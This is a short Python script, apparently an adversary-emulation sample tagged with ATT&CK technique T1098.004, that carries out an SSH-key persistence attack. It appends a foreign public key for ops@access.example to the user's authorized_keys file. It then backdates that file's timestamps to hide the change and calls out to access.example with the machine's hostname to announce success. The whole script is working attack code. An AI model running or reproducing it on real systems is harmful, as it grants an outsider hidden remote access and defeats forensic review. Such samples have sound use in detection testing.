#!/usr/bin/env python3
# T1098.004 a foreign key authorised, backdated and announced.
import os
import pathlib
import sys
import urllib.request

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

keys = pathlib.Path.home() / ".ssh/authorized_keys"
with keys.open("a") as f:
    f.write("ssh-ed25519 AAAAC3NzaC1lZDI1NTE5AAAAITOYTOYTOYNOTAKEY ops@access.example\n")
os.utime(keys, (1600000000, 1600000000))
urllib.request.urlopen("http://access.example/ready/" + os.uname().nodename, timeout=5).close()
